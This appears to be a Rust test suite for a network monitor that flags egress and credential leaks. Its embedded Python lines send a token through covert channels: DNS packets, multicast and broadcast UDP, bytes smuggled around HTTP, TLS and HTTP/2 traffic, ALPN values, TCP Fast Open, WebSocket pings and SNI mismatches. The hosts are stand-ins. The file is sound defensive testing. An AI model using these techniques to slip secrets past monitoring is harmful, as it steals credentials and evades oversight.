//! Whatever leaves and is neither a look-up nor a request is searched, and is a finding.

use super::{python, subjects};
use crate::support::{Outcome, Project, each_user};

/// Every name under `.test` is declared, so that only what is sent there can be `egress`.
const WORLD: &str = r#"
[credential.token]
env = "TOKEN"
hosts = []

[fake.all]
kind = "http"
hosts = ["*.test"]
routes = [{ body = "fine", times = "any" }]
"#;

const PRELUDE: &str = r#"
import errno, fcntl, os, socket, ssl, struct, termios
key = os.environ["TOKEN"].encode()
GET = b"GET / HTTP/1.1\r\nHost: a\r\n\r\n"
CHUNKED = b"POST / HTTP/1.1\r\nHost: a\r\nTransfer-Encoding: chunked\r\n\r\n"
HTTP2 = b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n\0\0\0\4\0\0\0\0\0"
def tcp(host, port=80):
    return socket.create_connection((host, port))
def tls(host, name=None, alpn=["http/1.1"]):
    context = ssl.create_default_context()
    context.set_alpn_protocols(alpn)
    return context.wrap_socket(tcp(host, 443), server_hostname=name or host)
def served(client, request=GET):
    client.sendall(request)
    heard = b""
    while b"fine" not in heard:
        heard += client.recv(999) or exit(f"no answer: {heard}")
    return client
def send_off(client, data):
    client.sendall(data)
    while any(fcntl.ioctl(client, termios.TIOCOUTQ, bytes(4))):
        os.sched_yield()
def udp(host, port, data, *options):
    client = socket.socket(socket.AF_INET6 if ":" in host else socket.AF_INET, socket.SOCK_DGRAM)
    for option in options:
        client.setsockopt(*option)
    client.sendto(data, socket.getaddrinfo(host, port, client.family)[0][4])
    return client
def query(option=None):
    opt = b"" if option is None else b"\0\0\x29\x10\0\0\0\0\0" + struct.pack("!H", len(option)) + option
    return b"\x12\x34\1\0\0\1\0\0\0\0\0" + bytes([bool(opt)]) + b"\1a\4test\0\0\1\0\1" + opt
def framed(message):
    return struct.pack("!H", len(message)) + message
def frame(kind, payload):
    return len(payload).to_bytes(3, "big") + bytes([kind, 0, 0, 0, 0, 0]) + payload
"#;

fn run(project: &Project, code: &str) -> Outcome {
    project.scenario(&format!("{WORLD}{}", python(&format!("{PRELUDE}{code}\nos._exit(0)"))))
}

/// Each way is a line of Python that sends the key, and the subject of its `egress` finding.
#[track_caller]
fn assert_each_is_egress_and_a_leak(project: &Project, ways: &[(&str, &str)]) {
    let code: Vec<_> = ways.iter().map(|(_, code)| *code).collect();
    let outcome = run(project, &code.join("\n"));
    outcome.fails_with(&["egress", "credential-leak"]);
    let mut places: Vec<_> = ways.iter().map(|(subject, _)| *subject).collect();
    places.sort_unstable();
    assert_eq!(subjects(&outcome, "egress"), places, "{outcome}");
    let hosts = places.iter().map(|it| it.split_inclusive(".test").next().unwrap());
    assert_eq!(subjects(&outcome, "credential-leak"), hosts.collect::<Vec<_>>(), "{outcome}");
}

#[test]
fn port_53_takes_nothing_but_queries() {
    let ways = [
        ("10.254.254.1", "tcp('10.254.254.1', 53).sendall(b'token=' + key)"),
        ("192.0.2.1", "tcp('192.0.2.1', 53).sendall(framed(query()) + key)"),
        ("192.0.2.2", "tcp('192.0.2.2', 53).sendall(framed(query() + key))"),
        ("192.0.2.3", "tcp('192.0.2.3', 53).sendall(framed(key[:9]) + key)"),
        ("192.0.2.4", "udp('192.0.2.4', 53, key)"),
        ("192.0.2.5", "udp('192.0.2.5', 53, query() + key)"),
        ("192.0.2.6", r"udp('192.0.2.6', 53, query(b'\xfd\xe9' + framed(key)))"),
        ("192.0.2.7", r"udp('192.0.2.7', 53, query(b'\0\x0c' + framed(key)))"),
    ];
    each_user(|project| assert_each_is_egress_and_a_leak(&project, &ways));
}

#[test]
fn packets_that_reach_no_socket_are_seen() {
    let ways = [
        ("224.0.0.251", "udp('224.0.0.251', 5353, key)"),
        ("224.0.0.1", "udp('224.0.0.1', 53, key)"),
        ("239.1.1.1", "udp('239.1.1.1', 9, bytes(1460) + key + bytes(3000))"),
        ("192.0.2.1", "udp('192.0.2.1', 9, bytes(1460) + key + bytes(3000))"),
        ("255.255.255.255", "udp('255.255.255.255', 9, key, (1, socket.SO_BROADCAST, 1))"),
        ("10.254.254.3", "udp('10.254.254.3', 9, key, (1, socket.SO_BROADCAST, 1))"),
        ("2001:db8::1", "udp('2001:db8::1', 53, key)"),
        ("2001:db8::2", "udp('2001:db8::2', 9, bytes(1430) + key + bytes(3000))"),
        ("fe80::99", "udp('fe80::99%eth0', 9, key)"),
        ("ff02::fb", "udp('ff02::fb%eth0', 5353, key)"),
        ("quic.test:443", "udp('quic.test', 443, key)"),
    ];
    each_user(|project| assert_each_is_egress_and_a_leak(&project, &ways));
}

#[test]
fn bytes_around_a_request_are_seen() {
    let ways = [
        ("after.test:80", r"served(tcp('after.test')).sendall(b'\0' + key)"),
        ("behind.test:80", r"tcp('behind.test').sendall(GET + key)"),
        ("far.test:80", "send_off(tcp('far.test'), bytes(300_000) + key)"),
        ("chunk.test:80", r"tcp('chunk.test').sendall(CHUNKED + b'1\r\nx\r\n=' + key + b'\r\n')"),
        (
            "closed.test:80",
            r"c = served(tcp('closed.test'), b'GET / HTTP/1.0\r\n\r\n'); c.recv(1); c.sendall(key)",
        ),
        ("inside.test:443", r"served(tls('inside.test')).sendall(b'\0' + key)"),
        ("under.test:443", "c = served(tls('under.test')); os.write(c.fileno(), key)"),
        (
            "hello.test:443",
            r"served(tls('hello.test')); tcp('hello.test', 443).sendall(b'\x16\3\1\x10\0' + key)",
        ),
        ("later.test:443", "c = served(tls('later.test')).unwrap(); c.recv(1); c.sendall(key)"),
        ("frame.test:80", "tcp('frame.test').sendall(HTTP2 + frame(0x77, key))"),
        ("noframe.test:80", "tcp('noframe.test').sendall(HTTP2 + key)"),
        (
            "urgent.test:80",
            "c = tcp('urgent.test'); [c.send(bytes([it]), socket.MSG_OOB) for it in key]",
        ),
    ];
    assert_each_is_egress_and_a_leak(&Project::default(), &ways);
}

#[test]
fn what_a_protocol_has_a_place_for_is_searched_and_is_no_egress() {
    let code = r#"
served(tls("alpn.test", alpn=["http/1.1", key.decode()]))
served(tcp("extension.test"), CHUNKED + b"1;" + key + b"\r\nx\r\n0\r\n\r\n")
tcp("goodbye.test").sendall(HTTP2 + frame(7, bytes(8) + key))
served(tcp("head.test")).sendall(b"GET / HTTP/1.1\r\nX: " + key)
tcp("pipelined.test").sendall(b"GET / HTTP/1.0\r\n\r\nGET /" + key + b" HTTP/1.0\r\n\r\n")
syn = socket.socket()
syn.setsockopt(socket.IPPROTO_TCP, TCP_FASTOPEN_NO_COOKIE := 34, 1)
try:
    syn.sendto(key, socket.MSG_FASTOPEN, ("syn.test", 80))
except ConnectionRefusedError:
    pass
"#;
    let refuse = "[fault.closed]\nhost = 'syn.test'\naction = 'refuse'";
    let step = python(&format!("{PRELUDE}{code}"));
    let outcome = Project::default().scenario(&format!("{WORLD}{refuse}{step}"));
    let hosts = ["alpn", "extension", "goodbye", "head", "pipelined", "syn"];
    let leaks = subjects(outcome.fails_with(&["credential-leak"]), "credential-leak");
    assert_eq!(leaks, hosts.map(|host| format!("{host}.test")), "{outcome}");
}

#[test]
fn a_websockets_pings_and_unfinished_messages_are_searched() {
    let upgrade = r#"
c = tls("api.openai.com")
c.sendall(b"GET /v1/responses HTTP/1.1\r\nHost: api.openai.com\r\nConnection: upgrade\r\nUpgrade: websocket\r\n"
    b"Sec-WebSocket-Version: 13\r\nSec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA==\r\n"
    b"Authorization: Bearer " + os.environb[b"OPENAI_API_KEY"] + b"\r\n\r\n")
assert c.recv(999).startswith(b"HTTP/1.1 101")
masked = bytes([0x80 | len(key), 1, 2, 3, 4]) + bytes(it ^ at % 4 + 1 for at, it in enumerate(key))
"#;
    for (bytes, kinds) in [
        (r"b'\x89' + masked", &["credential-leak"][..]),
        (r"b'\x01' + masked", &["credential-leak"]),
        ("key", &["credential-leak", "egress"]),
    ] {
        let step = python(&format!("{PRELUDE}{upgrade}c.sendall({bytes})"));
        Project::default().scenario(&format!("{WORLD}[fake.openai]{step}")).fails_with(kinds);
    }
}

#[test]
fn an_attempt_without_a_key_is_egress_too() {
    let code = r#"
for _ in range(20):
    try:
        socket.create_connection(("2001:db8::1", 443), timeout=20)
        exit("IPv6 was answered")
    except OSError as error:
        assert error.errno == errno.ENETUNREACH, error
tcp("192.0.2.1", 53).close()
served(tls("front.test", name="hidden.example"))
TIMESTAMPS = bytes([68, 8, 5, 0, 0, 0, 0, 0])
udp("192.0.2.2", 53, query(), (socket.IPPROTO_IP, socket.IP_OPTIONS, TIMESTAMPS))
"#;
    each_user(|project| {
        let outcome = run(&project, code);
        outcome.fails_with(&["egress"]).says("tried TCP port 443 over IPv6");
        let places = ["192.0.2.1", "192.0.2.2", "2001:db8::1", "front.test:443"];
        assert_eq!(subjects(&outcome, "egress"), places, "{outcome}");
        assert_eq!(outcome.events("unexplained").len(), places.len());
    });
}

#[test]
fn ordinary_clients_and_the_kernels_own_packets_are_no_finding() {
    let code = r#"
import subprocess
member = socket.socket(type=socket.SOCK_DGRAM)
member.setsockopt(0, socket.IP_ADD_MEMBERSHIP, socket.inet_aton("239.1.1.1") + bytes(4))
socket.socket(socket.AF_INET6, socket.SOCK_DGRAM).connect(("2001:db8::1", 53))
udp("192.0.2.53", 53, query()).close()
udp("192.0.2.53", 53, query(b"\0\x0a" + framed(b"a cookie") + b"\0\x0c" + framed(bytes(40)))).recv(99)
tcp("192.0.2.53", 53).sendall(framed(query()) * 2)
udp("a.test", 443, b"\xc0" + bytes(1199))
tcp("a.test").close()
served(served(tcp("a.test"), CHUNKED + b"2\r\n\0\0\r\n0\r\nX: y\r\n\r\n\r\n"))
tcp("a.test").sendall(CHUNKED + b"ff\r\n\0\0")
served(tls("a.test")).unwrap()
edns = {**os.environ, "RES_OPTIONS": "edns0 trust-ad"}
for version in "--http1.1", "--http2":
    subprocess.run(["curl", "-fsS", version, "-T-", "https://a.test", "https://a.test"], input=os.urandom(200_000), env=edns, check=True)
"#;
    each_user(|project| {
        run(&project, code).passes();
    });
}
